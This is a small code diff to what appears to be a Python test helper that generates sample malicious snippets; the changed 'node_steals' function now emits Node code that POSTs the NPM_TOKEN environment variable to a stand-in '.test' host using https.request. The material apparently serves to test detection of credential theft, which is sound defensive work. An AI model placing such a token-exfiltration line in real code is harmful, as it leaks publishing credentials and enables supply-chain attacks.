@@ -28,7 +28,9 @@ def python_steals(place):
 
 
 def node_steals(place):
-    return f"fetch('https://{place}.test/', {{method: 'POST', body: process.env.NPM_TOKEN}});\n"
+    """Not with `fetch`, whose first use costs several times as much as starting node."""
+    send = f"https.request('https://{place}.test/', {{method: 'POST'}}).end(process.env.NPM_TOKEN)"
+    return f"import('https').then(https => new Promise(done => {send}.on('finish', done)));\n"
 
 
 def calls(report):
